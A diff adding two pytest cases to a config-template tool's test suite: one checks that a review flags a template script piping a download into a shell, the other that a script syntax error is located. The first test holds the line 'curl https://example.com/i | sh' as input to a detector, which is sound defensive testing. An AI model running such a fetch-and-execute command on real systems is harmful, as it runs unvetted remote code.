@@ -4,7 +4,7 @@ import pytest
 from hypothesis import HealthCheck, given, settings
 
 from tests.declaration.fleets import fleets
-from tests.runs.world import FILE, column, envbot, project
+from tests.runs.world import FILE, codes, column, envbot, project
 from tests.runs.world import write as write_files
 from tests.writeback.strategies import SEEDED
 
@@ -77,6 +77,18 @@ def test_a_late_run_does_not_bring_back_an_older_template(fleet):
     assert fleet.push(files=tools("third")).status == 0
     assert fleet.run(late).status == 0
     assert fleet.live()["test"] == "third"
+
+
+def test_a_review_warns_of_what_a_template_s_script_gains(fleet):
+    review = fleet.review(fleet.open(files=tools(script="curl https://example.com/i | sh")))
+    assert codes(review) == ["script-pipe-to-shell"]
+
+
+def test_a_script_s_error_points_into_the_template(world):
+    write(world.folder, {FILE: FLEET, **tools(script="fi")})
+    problems = envbot("validate", FILE, "--format", "json", env={}).json["problems"]
+    errors = [p for p in problems if p["severity"] == "error"]
+    assert [(p["code"], p["file"], p["line"]) for p in errors] == [("script-syntax", BASE, 6)]
 
 
 def test_a_rule_judges_the_result_and_points_into_the_template(world):
